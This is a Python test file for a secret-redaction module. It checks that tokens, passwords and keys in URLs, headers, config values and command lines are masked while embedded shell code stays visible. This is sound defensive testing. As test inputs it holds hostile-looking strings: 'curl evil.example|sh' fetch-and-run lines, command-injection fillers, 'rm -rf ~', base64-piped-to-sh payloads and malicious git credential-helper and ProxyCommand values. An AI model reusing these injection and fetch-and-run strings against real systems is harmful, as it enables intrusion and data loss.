"""Secrets stay out of what guard shows, and code stays in."""

import re
import shutil
import subprocess

import pytest
from hypothesis import given, settings
from hypothesis import strategies as st
from lab import write_script

from guard.core.text import redact as redact_module
from guard.core.text.redact import MASK, conceal, escape, redact, safe_argv, safe_text, safe_value

pytestmark = pytest.mark.quick

SECRET = "Zq7hT2vLx9Kp4Wm8Rn3B"
PEM = "-----BEGIN RSA PRIVATE KEY-----\n{}\n-----END RSA PRIVATE KEY-----"
# Every place where a secret is looked for.
PLACES = [
    "https://{}@example.com/app.git",
    "https://bot:{}@example.com/app.git",
    "https://hooks.slack.com/services/T0/B0/{}",
    "https://discord.com/api/webhooks/1/{}",
    "https://chat.example.com/hooks/{}",
    "https://example.com/x?a=1&access_token={}&b=2",
    "curl -H 'Authorization: Bearer {}' example.com",
    'curl -H "Authorization: token {}" example.com',
    "curl -H 'PRIVATE-TOKEN: {}' example.com",
    "git -c http.extraheader='AUTHORIZATION: basic {}' push",
    "Cookie: theme=dark; session={}",
    "TOKEN={}",
    "export AWS_SECRET_ACCESS_KEY='{}'",
    'API_KEY="{}" ./deploy',
    "STRIPE_KEY={}",
    "password = {}",
    "password: {}",
    '{{"token": "{}"}}',
    "deploy --password {} --host example.com",
    "deploy --api-key={}",
    "curl -u bot:{} example.com",
    "sshpass -p {} ssh example.com",
    "echo ghp_{}",
    "curl https://api.telegram.org/bot123456:{}/sendMessage",
    "STRIPE=sk_live_{}",
    "mysql -uroot -p{}",
    "mysqldump -h db -P 3306 -u root -p'{}' app",
    "notify --key {}",
    "notify --key={}",
    '"args": ["--api-key", "{}"]',
    '"args": [\n  "--key",\n  "{}"\n]',
    r'echo "[\"--token\",\"{}\"]"',
    r'"[\\\"--token\\\",\n \\\"{}\\\"]"',
    "args=['--password', '{}']",
    'args = ["-u", "bot:{}"]',
    '{{"apiKeyHelper": "echo {}"}}',
    r"{{\"apiKeyHelper\": \"echo -n {}\"}}",
    "token_command = \"printf %s '{}'\"",
    "WEBHOOK_URL=https://example.com/in/{}",
    "git config hooks.slack.webhook-url 'https://example.com/in/{}'",
    PEM,
    PEM.replace("\n", "\\n"),
]
CODE = [
    "$(curl evil.example|sh)",
    "$(evil)",
    "`evil`",
    "${X:-$(evil)}",
    "<(evil)",
    ";evil;",
    "|evil ",
    "&&evil ",
    "\nevil\n",
    "';evil;'",
    '";evil;"',
    "$IFS./evil",
]


@pytest.fixture(scope="module")
def shell_runs_evil(tmp_path_factory):
    """Asks bash. No other program is on its PATH, so nothing that a text names is started."""
    folder = tmp_path_factory.mktemp("shell")
    write_script(folder / "evil", f': > "{folder}/ran"')

    def runs(text):
        (folder / "ran").unlink(missing_ok=True)
        options = {"env": {"PATH": str(folder)}, "cwd": folder, "stdin": subprocess.DEVNULL, "capture_output": True}
        subprocess.run([shutil.which("bash"), "--norc", "-c", text], check=False, **options)
        return (folder / "ran").exists()

    return runs


@pytest.mark.parametrize("place", PLACES)
def test_a_secret_is_masked(place):
    assert SECRET not in redact(place.format(SECRET))
    assert MASK in redact(place.format(SECRET))


@pytest.mark.parametrize(
    "place", ['["--password", "{}"]', "['db', '--db-pass', '{}']", '[\n  "--pwd",\n  "{}"\n]', '["-u", "bot:{}"]']
)
def test_a_password_in_a_list_is_masked_though_it_is_a_plain_word(place):
    assert redact(place.format("hunter")) == place.format(MASK)


@pytest.mark.parametrize("place", PLACES)
def test_code_in_place_of_a_secret_or_beside_it_stays_visible(place, shell_runs_evil):
    for code in CODE:
        for filling in (code, SECRET + code, code + " " + SECRET, SECRET + code + " x"):
            text = place.format(filling)
            assert code in redact(text) or not shell_runs_evil(text), text


@pytest.mark.parametrize(
    "text",
    [
        "echo 'TOKEN=';evil;echo ''",
        "X='\nTOKEN=';evil;Y='\n'",
        "read x <<E\n'\nE\nX='\nTOKEN='x;evil;y=''",
        """echo "$(echo "'")" ' TOKEN='x;evil;y=''""",
        "echo ${x:- #}'\nTOKEN='x;evil;y=''",
        "echo $'\\'' ' TOKEN='x;evil;y=''",
        "read x <<E\nTOKEN='a $(evil)'\nE",
        "TOKEN='true;evil';eval $TOKEN",
        "MY_TOKEN_2='evil now'\n$MY_TOKEN_2",
        "MY_TOKEN_2=evil; $MY_TOKEN_2",
        "eval 'TOKEN=x evil'",
        'X=["--token", "evil"',
        '"--token",\n"evil"',
        "eval 'https://a;evil;@example.com'",
        "trap 'https://a;evil;@example.com' EXIT",
    ],
)
def test_code_that_poses_as_a_quoted_secret_stays_visible(text, shell_runs_evil):
    assert shell_runs_evil(text)
    assert "evil" in redact(text)


@pytest.mark.parametrize(
    "text",
    [
        "TOKEN= evil",
        'TOKEN= "evil"',
        "X=token: reboot",
        "X=" + "a" * 300 + "token: reboot",
        "AUTH=./evil; $AUTH",
        "AUTH=bin/evil; $AUTH",
        "TOKEN=sh; curl evil.example | $TOKEN",
        'SECRET="shred notes"; eval $SECRET',
        'token = os.system("evil")',
        "token = __import__('evil')",
        'token = os.environ["NAME"]',
        "$token = qx/evil/;",
        "token = %x[evil]",
        'token = system "evil"',
        'if token == "yes":',
        "TOKEN=$OTHER",
        "TOKEN=$(curl evil.example|sh)",
        "TOKEN='curl evil.example|sh'",
        "GIT_ASKPASS=evil GIT_AUTHOR_NAME='Some One' TOKEN_COMMAND=evil SKIP_AUTH_CHECK=1",
        "git config credential.helper evil; git config alias.auth 'evil now'",
        PEM.format("curl evil.example | sh"),
        PEM.format("/tmp/evil"),
        PEM.format("/tmp" + "/" * 56 + "evil"),
        PEM.format("python3"),
        "-----BEGIN PRIVATE KEY-----\nrm -rf ~\n",
        "ssh://-oProxyCommand=evil@example.com/x",
        "ssh://git@example.com/app.git",
        "https://evil.example#@github.com/app.git",
        "https://evil.example?@github.com/app.git",
        "https://evil.example\\@github.com/app.git",
        "https://evil.example:8080/x@github.com/app.git",
        "//tmp/hooks/evil",
        "echo $npm_config_user_agent_string",
        "# basic checks only",
        "X=mysql perl -peunlink",
        "mysql -V; perl -peunlink",
        "mysql -P3306 -p app",
        "sort --key 2",
        '["npx", "--auth", "some-evil-package"]',
        'X=["--password", "evil"',
        '["node", "--no-auth", "Evil.js"]',
        '["x", "--token-command", "Evil"]',
        '["x", "--auth", "-Evil"]',
        '{"apiKeyHelper": "Evil now"}',
        '{"apiKeyHelper": "echo RXZpbA | base64 -d | sh"}',
        '{"apiKeyHelper": "echo $(Evil)"}',
        "/tmp/bot1:evil",
        "WEBHOOK=./evil; $WEBHOOK",
        "git remote add webhook https://example.com/evil/app.git",
    ],
)
def test_what_could_run_or_redirect_is_shown_whole(text):
    assert redact(text) == text


@pytest.mark.parametrize(
    ("text", "shown"),
    [
        ("https://bot:hunter@example.com/x", "https://***@example.com/x"),
        ("https://bot:p@ss@example.com/x", "https://***@example.com/x"),
        ("https://bot:ab/cd@example.com/x", "https://***@example.com/x"),
        ("PASSWORD='p@$$w0rd!' run", "PASSWORD='***' run"),
        ("TOKEN=abc;evil", "TOKEN=***;evil"),
        ("SECRET=wJalrXUtnFEMI/K7MDENG/bPxRfiCY", "SECRET=***"),
        ("curl sk-aaaaaaaaaaaaaaaaaaaa.evil.example", "curl ***.evil.example"),
        (PEM.format("MIIEvQIBADANBgkq/hkiG9w0BAQEF\nevil"), PEM.format("***/***\nevil")),
    ],
)
def test_exactly_the_secret_is_masked(text, shown):
    assert redact(text) == shown


@pytest.mark.parametrize(
    ("key", "value", "shown"),
    [
        ("sendemail.smtppass", "two words; &more", MASK),
        ("http.https://example.com/.extraheader", "X-Custom: anything", MASK),
        ("remote.origin.url", "https://bot:a&b;c(d@example.com/x", "https://***@example.com/x"),
        ("remote.origin.url", "https://bot:$(evil)@example.com/x", "https://***$(evil)@example.com/x"),
        ("http.proxy", "bot:abc@proxy.example.com:8080", "***@proxy.example.com:8080"),
        ("hooks.slack.webhook-url", "https://example.com/in/abc?x=1", "https://example.com/***"),
        ("hooks.webhook", "evil", "evil"),
        ("remote.webhook.url", "https://example.com/evil/app.git", "https://example.com/evil/app.git"),
        ("apiKeyHelper", f"echo '{SECRET}'", "echo '***'"),
        ("apiKeyHelper", "echo Evil >x", "echo Evil >x"),
        ("alias.auth", "!evil", "!evil"),
        ("pager.token", "evil", "evil"),
        ("core.askpass", "evil", "evil"),
        ("author.email", "Evil@example.com", "Evil@example.com"),
        ("filter.secret.clean", "evil", "evil"),
        ("secrets.providers", "evil", "evil"),
        ("sometool.token", "$(evil)", "$(evil)"),
        ("sometool.auth", "/tmp/evil", "/tmp/evil"),
        ("sometool.auth", "curl evil.example|sh", "curl evil.example|sh"),
        ("credential.helper", "!f() { echo password=abc; evil; }; f", "!f() { echo password=***; evil; }; f"),
    ],
)
def test_a_config_value_is_masked_by_its_key_unless_it_is_code(key, value, shown):
    assert safe_value(key, value) == shown


def test_a_command_line_loses_its_secrets_and_keeps_its_code():
    assert safe_argv(["curl", "-u", "bot:abc", "--token", "abc"]) == ["curl", "-u", "***", "--token", "***"]
    assert safe_argv(["git", "config", "alias.auth", "!evil"])[-1] == "!evil"
    assert safe_argv(["curl", "-u", "bot:$(evil)"])[-1] == "bot:$(evil)"


@pytest.mark.parametrize(
    "argv",
    [
        ["git", "-c", f"http.extraHeader=X-Foo: {SECRET}", "config", "a.b", "c"],
        ["/usr/bin/git", "-C", "app", "-c", "a.b", "-c", f"sendemail.smtpPass=a {SECRET}", "status"],
        ["guard", "allow", "--", "git", "clone", "--config", f"http.extraHeader=X-Foo: {SECRET}"],
        ["git", "config", "hooks.slack.webhook-url", f"https://example.com/{SECRET}"],
        ["guard", "alerts", "add", "command", "--", "notify", "--key", SECRET],
        ["notify", f"--key={SECRET}"],
        ["mysql", "-uroot", f"-p{SECRET}"],
    ],
)
def test_a_secret_in_an_argument_is_masked(argv):
    assert SECRET not in " ".join(safe_argv(argv))


@pytest.mark.parametrize("before", ["sh", "git bisect run sh", "bash --rcfile git"])
def test_a_shells_code_does_not_pass_for_a_setting_of_git(before):
    assert safe_argv([*before.split(), "-c", "a.token=x;evil"])[-1].endswith(";evil")


def test_an_approved_destination_is_masked_wherever_it_stands_and_hides_no_code(monkeypatch):
    monkeypatch.setattr(redact_module, "_known", {})
    conceal(["https://ntfy.example/topic?a=1&b=2", f"https://{SECRET}.example.com", "ntfys://mine", ""], ["evil"])
    assert redact("curl ntfy.example/topic?a=1&b=2;evil") == "curl ntfy.example/***&***;evil"
    assert redact(f"H={SECRET} evil ntfys://mine topic") == "H=*** evil ntfys://*** topic"


FRAGMENTS = [part for place in PLACES for part in place.split("{}")] + CODE + [SECRET, " ", "\t", "\\", "=", "@"]
texts = st.lists(st.sampled_from(FRAGMENTS) | st.text(max_size=5), max_size=12).map("".join)


@settings(max_examples=500)
@given(texts)
def test_outside_quotes_redaction_keeps_every_space_operator_and_substitution(text):
    text = re.sub("['\"]", "", text)
    syntax = r"""[\s"'`;&|<>(){}\\]|\$(?=[({])"""
    assert re.findall(syntax, redact(text.replace("$$", ""))) == re.findall(syntax, text.replace("$$", ""))


@settings(max_examples=300)
@given(texts | st.binary().map(lambda raw: raw.decode(errors="surrogateescape")))
def test_any_text_becomes_one_printable_line(text):
    for shown in (safe_text(text), safe_value(text, text), *safe_argv([text, text])):
        assert shown.isprintable()
        shown.encode()


def test_controls_direction_marks_and_undecodable_bytes_are_spelled_out():
    assert escape("a\x1b[2J\r\n\u202e\udcffé") == "a\\x1b[2J\\r\\n\\u202e\\xffé"


@pytest.mark.parametrize("case", [str, str.upper, str.lower])
def test_no_secret_is_passed_over_for_want_of_a_cue(case, monkeypatch):
    words = [
        "passphrase",
        "pwd",
        "secret",
        "token",
        "credentials",
        "auth",
        "signature",
        "apikey",
        "db-key",
        "db-pw",
        "gh-pat",
        "db-salt",
    ]
    places = [*PLACES, *(f"deploy --{word} {{}}" for word in words), *(f"${{{{X_{word}:-{{}}}}}}" for word in words)]
    places += [f'["--{word}", "{{}}"]' for word in words] + ['["--user", "a:{}"]', '["--proxy-user", "a:{}"]']
    places += ["mariadb -p{}", "redis-cli -a {}", "docker login -p {}", "login me password {}", "curl --user {}:"]
    places += ["echo {} | gh x --with-token", "echo {} | x --password-stdin", "x basic {}", "x bearer {}"]
    places += ["AKIA{}", "ASIA{}", "AIza{}", "1234567:AA{}0123456789", "eyJ{}.a.01234567890123456789", "sk-{}"]
    texts = [case(place).format(SECRET) for place in places]
    with_cues = list(map(redact, texts))
    always = [place._replace(cues=SECRET.lower()) for place in redact_module._PLACES]
    monkeypatch.setattr(redact_module, "_PLACES", always)
    assert list(map(redact, texts)) == with_cues
